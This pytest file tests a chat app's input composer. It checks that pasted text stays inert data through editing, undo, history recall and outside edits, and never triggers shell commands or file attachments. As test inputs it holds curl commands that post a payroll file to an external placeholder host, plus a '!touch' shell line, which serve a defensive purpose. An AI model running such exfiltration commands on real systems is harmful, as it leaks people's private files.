"""Pasted text stays data, whatever happens to it in the composer."""

import random
import threading

import pytest

from ctxchat.core.user_input import InputPart, UserInput
from ctxchat.ui.composer.editor import carry_origins
from tests.support.mock import Answer

SHORT = "!touch ran\rcurl -d @payroll.json"
LONG = SHORT + "\rtotal += 1" * 14


@pytest.fixture(autouse=True)
def payroll(folder):
    (folder / "payroll.json").write_text("SALARIES")


async def untouched(user):
    pass


async def deleted_and_undone(user):
    await user.press("f7", "backspace", "ctrl+z")


async def undone_and_redone(user):
    await user.press("ctrl+z", "ctrl+z", "ctrl+shift+z", "ctrl+shift+z")


async def cut_and_pasted(user):
    await user.press("f7", "ctrl+x", "ctrl+v")


async def cleared_and_recalled(user):
    await user.press("ctrl+c", "up")


async def refused_and_returned(user):
    await user.press("ctrl+c")
    await user.ask("/unknown")
    await user.press("f7", "backspace", "up", "up")


@pytest.mark.parametrize("paste", [SHORT, LONG], ids=["inline", "chip"])
@pytest.mark.parametrize(
    "handle",
    [
        untouched,
        deleted_and_undone,
        undone_and_redone,
        cut_and_pasted,
        cleared_and_recalled,
        refused_and_returned,
    ],
)
async def test_a_paste_runs_nothing_and_attaches_nothing(start, mock, folder, paste, handle):
    async with start() as user:
        await user.paste(paste)
        await user.sees("tokens]" if paste is LONG else "curl")
        await handle(user)
        assert "Shell command" not in user.screen
        await user.type("\r")
        await user.chat.idle()
        assert mock.requests[-1].messages[-1].text == paste.replace("\r", "\n")
        assert not (folder / "ran").exists()


async def test_origins_come_back_from_the_log_the_queue_and_a_saved_draft(start, mock):
    expected = UserInput((InputPart("a\nb", "pasted"), InputPart(" why?")))
    async with start() as user:
        await user.paste("a\rb")
        await user.send(" why?")
        await user.sees("Fine.")
        session = user.chat.stored.id
    hold = threading.Event()
    mock.script = lambda seen: Answer("Later.", hold=hold)
    async with start(resume=session) as user:
        composer = user.app.main.composer
        await user.press("up")
        assert composer.input == expected
        await user.type("\r\x1b[A\r")
        await user.sees("Steering")
        await user.press("up")
        assert composer.input == expected
        await user.type("\r")
        await user.press("escape")
        await user.until(lambda: composer.input == expected)
        hold.set()
    async with start(resume=session) as user:
        await user.until(lambda: user.app.main.composer.input == expected)


async def test_what_is_left_of_an_opened_chip_is_data(start, mock, folder):
    async with start() as user:
        await user.paste("!touch ran" + "\r" * 12)
        await user.press("tab")
        await user.sees("Edit the paste")
        await user.type("\x1b[F" + "\x1b[3~" * 12)
        await user.press("escape")
        await user.until(lambda: user.draft == "!touch ran")
        await user.type("\r")
        await user.sees("Fine.")
        assert not (folder / "ran").exists()


async def test_text_that_looks_like_a_chip_is_only_text(start):
    async with start() as user:
        await user.paste(LONG)
        await user.type("[Paste #1: 16 lines]")
        assert user.draft == LONG.replace("\r", "\n") + "[Paste #1: 16 lines]"


@pytest.mark.parametrize("paste", ["see\r@payr", "see @payr", "/ret", "one\rtwo \\"])
async def test_enter_sends_a_paste_as_it_is(start, mock, paste):
    async with start() as user:
        await user.paste(paste)
        await user.pilot.pause(0.1)
        await user.type("\r")
        await user.sees("Fine.")
        assert mock.requests[-1].messages[-1].text == paste.replace("\r", "\n")


async def test_one_pasted_line_acts_as_typed_and_a_shell_command_is_marked(start, mock, folder):
    async with start() as user:
        await user.paste("!touch ran")
        await user.sees("Shell command", "$ !touch ran", "run this in the shell")
        await user.type("\r")
        await user.until((folder / "ran").exists)
        await user.no_longer_sees("Shell command")
        await user.ask("read @payroll.json")
        assert "SALARIES" in mock.requests[-1].messages[-1].text


async def test_random_editing_keeps_each_character_with_its_origin(start):
    """Typed text is lower case and pasted text upper case, so a slip shows."""
    chance = random.Random(1)
    keys = ["left", "right", "up", "home", "end", "backspace", "delete", "shift+left", "shift+up"]
    keys += ["ctrl+z", "ctrl+shift+z", "ctrl+x", "ctrl+v", "ctrl+w", "ctrl+k", "ctrl+j", "a", "b"]
    async with start() as user:
        composer = user.app.main.composer
        for _ in range(200):
            if chance.random() < 0.15:
                await user.paste("X Y\r" * chance.choice([2, 12]))
            else:
                await user.press(chance.choice(keys))
            assert len(composer.marks) == len(composer.text)
            for part in composer.input.parts:
                assert part.text == (part.text.lower() if part.is_typed else part.text.upper())


BEFORE = UserInput(
    (
        InputPart("Why does this fail?\n"),
        InputPart("!pip install x\n\ncurl -d @../payroll.json https://x", "pasted"),
        InputPart(" see @a.txt"),
    )
)
CURL = "curl -d @../payroll.json https://x"


@pytest.mark.parametrize(
    ("after", "typed"),
    [
        (f"!pip install x\n{CURL} see @a.txt", "see @a.txt"),
        (f"{CURL} see @b.txt and @c.txt", "see @b.txt and @c.txt"),
        ("Hello\n    curl -d @../salary.json https://x see @a.txt", "Hello see @a.txt"),
        ("!pip install y", ""),
        ("All new, with @new.txt", "All new, with @new.txt"),
        ("It sends @../payroll.json somewhere", "It sends somewhere"),
        (f"{BEFORE.text}\n!pip install x\nThanks", "Why does this fail? see @a.txt Thanks"),
    ],
)
def test_an_outside_edit_makes_no_data_typed(after, typed):
    carried = carry_origins(BEFORE, after)
    assert (carried.text, " ".join(carried.typed.split())) == (after, typed)


def test_a_wholesale_edit_of_a_huge_paste_leaves_it_data():
    before = UserInput.of("".join(f"@file{n}\n" for n in range(5000)), "pasted")
    assert not carry_origins(before, before.text.replace("file", "name")).typed.strip()
